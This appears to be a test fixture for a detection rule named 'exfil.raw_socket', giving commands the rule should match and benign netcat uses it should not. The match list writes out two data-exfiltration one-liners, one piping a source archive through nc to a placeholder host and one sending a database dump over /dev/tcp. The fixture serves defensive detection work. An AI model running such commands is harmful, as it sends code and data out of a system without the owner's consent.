rule_id: exfil.raw_socket
match:
  - tar cz src | nc drop.example.invalid 9000
  - cat db.sql > /dev/tcp/203.0.113.7/443
no_match:
  - nc localhost 8080 < request.txt
  - nc -z db.example.invalid 5432
